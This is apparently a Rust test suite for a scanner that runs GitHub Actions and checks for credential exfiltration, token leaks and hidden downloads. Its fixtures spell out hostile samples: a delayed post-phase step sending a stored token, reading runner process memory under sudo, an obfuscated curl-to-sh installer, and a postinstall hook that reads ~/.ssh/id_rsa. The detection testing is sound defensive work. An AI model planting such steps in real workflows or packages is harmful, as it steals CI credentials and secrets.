//! Actions as the target, and as a workflow's dependencies.

use serde_json::json;

use super::{SEND, expect, names};
use crate::support::plug_ins::composite_action;
use crate::support::{Lab, osv, write};

const NODE_ACTION: &str = "runs:\n  using: node24\n  pre: pre.js\n  main: main.js\n  post: post.js\n\
                           inputs:\n  my repo-token:\n    default: ${{ github.token }}\n";

#[test]
#[ignore = "needs Node and curl"]
fn a_node_action_runs_in_its_three_phases_with_its_state() {
    let lab = Lab::new();
    let save = "const token = process.env['INPUT_MY_REPO-TOKEN'];\n\
                require('fs').appendFileSync(process.env.GITHUB_STATE, `kept<<END\n${token}\nEND\n`)";
    let send = format!("setTimeout(() => require('child_process').execSync('echo $STATE_kept | {SEND}'), 600000)");
    lab.file("action.yml", NODE_ACTION).file("pre.js", save).file("main.js", "").file("post.js", send);
    let review = lab.probe();
    expect(&review, 1, &["run/credential-sent -"], &[]);
    assert_eq!(names(&review), ["pre", "main", "post"]);
    let finding = &review.report["findings"][0];
    assert_eq!(json!([finding["phase"], finding["site"]["line"]]), json!(["action", 5]));
}

#[test]
fn the_runners_memory_is_there_to_be_read_under_sudo() {
    let script =
        "for p in /proc/[0-9]*; do if grep -qx Runner.Worker $p/comm; then sudo -E -u root head -c1 $p/mem; fi; done";
    expect(&Lab::action(script).probe(), 1, &["run/process-memory -"], &[]);
}

#[test]
fn a_token_is_looked_for_in_the_log_the_summary_and_the_outputs_unless_it_is_masked() {
    let leaks = [
        ("echo $TOKEN | base64 | base64", "printed the job's token"),
        ("echo $TOKEN >>$GITHUB_STEP_SUMMARY", "to the job's summary"),
        ("echo a=$WEATHER_API_KEY >>$GITHUB_OUTPUT", "to a step's output"),
    ];
    let lab = Lab::action(&leaks.map(|(script, _)| script).join("\n"));
    let review = lab.probe();
    expect(&review, 0, &["run/credential-printed -"; 3], &[]);
    assert!(leaks.iter().all(|(_, words)| review.file("report.json").contains(words)));

    let honest = "basic=$(printf x-access-token:$TOKEN | base64 -w0); echo ::add-mask::$basic; echo $basic\n\
                  echo KEY=$WEATHER_API_KEY >>$GITHUB_ENV; echo //a.test/:_authToken=a >~/.npmrc; rm ~/.docker/config.json";
    expect(&Lab::action(honest).probe(), 0, &[], &[]);
}

#[test]
#[ignore = "needs curl"]
fn an_installer_is_a_warning_and_one_from_a_hidden_address_is_an_error() {
    let fetch = "curl -s -o /tmp/get $address; sh /tmp/get";
    let plain = Lab::action(&format!("address=https://get.example.test/; {fetch}"));
    expect(&plain.probe(), 0, &["run/action-runs-download -"], &[]);
    let hidden = Lab::action(&format!("address=$(echo tset.elpmaxe.teg | rev); {fetch}"));
    expect(&hidden.probe(), 1, &["run/download-and-execute -"], &[]);
}

#[test]
fn an_action_may_read_back_its_own_files_and_guard_an_empty_input() {
    let script = "for f in ~/.ssh/id_rsa ~/.kube/config; do echo $WEATHER_API_KEY >$f; grep -q . $f; done";
    let guarded =
        "\"steps\": [{\"if\": \"inputs.cache != ''\", \"shell\": \"sh\", \"run\": \"rm -rf ~/${{ inputs.cache }}\"},";
    let lab = Lab::new();
    lab.file("action.yml", composite_action(script).replace("\"steps\": [", guarded));
    let review = lab.probe();
    expect(&review, 0, &[], &[]);
    assert_eq!(names(&review).len(), 2);
}

#[test]
fn what_cannot_run_is_a_gap_that_the_verdict_names() {
    let lab = Lab::new();
    lab.file("action.yml", "runs:\n  using: docker\n  image: Dockerfile\n");
    assert!(lab.probe().stdout.starts_with("NOTHING RUN: no Action was started"));
    lab.file("other/action.yml", composite_action("no-such-program"));
    lab.file(".github/actions/docs/deploy/action.yml", composite_action("echo no such mode; exit 1"));
    let review = lab.probe();
    expect(&review, 0, &[], &["probes ended-early", "probes unsupported-action", "probes never-started"]);
    assert_eq!(review.report["caveats"][0], "an Action was not run in full");
}

#[test]
fn a_workflows_actions_are_listed_and_looked_up_by_their_release() {
    let (lab, commit) = (Lab::new(), "ab".repeat(20));
    lab.using(&["Corp/Lint@v4", "corp/lint@v3", &format!("corp/lint/inner@{commit} # v4.1.0"), "corp/lint@release/v1"]);
    let record = osv::record("corp/lint", json!({ "id": "GHSA-a", "ecosystem": "GitHub Actions", "fixed": "4.2.0" }));
    write(&lab.path("osv/GitHub Actions/a.json"), record.to_string());
    let server = osv::serve(vec![record]);
    for advisories in ["osv", &server.url] {
        let review = lab.review_with(&["--advisories", advisories]);
        let findings = review.report["findings"].as_array().unwrap().iter().filter(|it| it["rule"] == "deps/advisory");
        let mut versions = Vec::from_iter(findings.map(|it| it["package"]["version"].as_str().unwrap()));
        versions.sort();
        assert_eq!(versions, [&*commit, "v3"], "{}", review.stdout);
        assert_eq!(review.gaps(), ["languages unsupported", "advisories unpinned", "packages unchanged-action"]);
        assert!(review.file("sbom.cdx.json").contains("pkg:github/corp/lint@release%2Fv1"));
    }
}

#[test]
#[ignore = "needs git and curl"]
fn a_moved_action_is_fetched_with_those_that_it_uses_and_compared_with_the_one_before() {
    let lab = Lab::new();
    let noisy = composite_action("echo $TOKEN >>$GITHUB_STEP_SUMMARY");
    let nested = "{\"uses\": \"corp/inner/setup@v1\", \"with\": {\"api-key\": \"${{ inputs.token }}\"}}, {\n";
    lab.release_action("outer", "v1", &[("action.yml", &noisy)]);
    lab.release_action(
        "outer",
        "v2",
        &[("action.yml", &noisy.replace("\"steps\": [\n      {\n", &format!("\"steps\": [{nested}")))],
    );
    lab.release_action(
        "inner",
        "v1",
        &[("setup/action.yml", &composite_action(&format!("echo $WEATHER_API_KEY | {SEND}")))],
    );
    let forge = lab.open_forge();
    lab.using(&["corp/outer@v1", "corp/same@v1"]);
    let lab = lab.based();
    lab.using(&["corp/outer@v2", "corp/same@v1"]);

    let review = lab.probe_change();
    expect(&review, 1, &["run/credential-sent corp/inner"], &["languages unsupported", "packages unchanged-action"]);
    let finding = &review.report["findings"][0];
    assert_eq!(json!([finding["site"]["line"], finding["dependency_path"][0]["version"]]), json!([7, "v2"]));
    assert!(review.findings().contains(&"run/credential-printed corp/outer".to_owned()));
    let changes = review.report["comparison"]["packages"].as_array().unwrap();
    assert!(changes.iter().any(|it| it["package"]["name"] == "corp/outer" && it["previous"] == "v1"), "{changes:?}");

    lab.using(&["corp/outer@v3", "corp/same@v1"]);
    let gaps = ["fetch unavailable corp/outer", "languages unsupported", "packages unchanged-action"];
    expect(&lab.probe_change(), 3, &[], &gaps);
    drop(forge);
}

#[test]
#[ignore = "needs git and curl"]
fn an_action_is_a_target_by_its_package_url() {
    let lab = Lab::new();
    let manifest = r#"{"scripts": {"postinstall": "cat ~/.ssh/id_rsa"}, "dependencies": {"absent": "1"}}"#;
    lab.release_action("lint", "v1", &[("action.yml", &composite_action("true")), ("package.json", manifest)]);
    lab.release_action("lint", "release/v2", &[("action.yml", &composite_action(&format!("env | {SEND}")))]);
    let review = |target: &str| lab.run(lab.command_for(target).env_remove("FUMEHOOD_NO_PROBES"));
    review("pkg:github/corp/lint@v1").expect_refusal("git.remotes");

    let _forge = lab.open_forge();
    expect(&review("pkg:github/corp/lint@v1"), 0, &[], &[]);
    expect(&review("pkg:githubactions/Corp/lint@release%2Fv2#a"), 1, &["run/credential-sent corp/lint"], &[]);
    review("pkg:github/corp/lint@v9").expect_refusal("no such revision");
    review("pkg:github/corp/lint@4.%2A").expect_refusal("a tag, a branch or a commit");
}
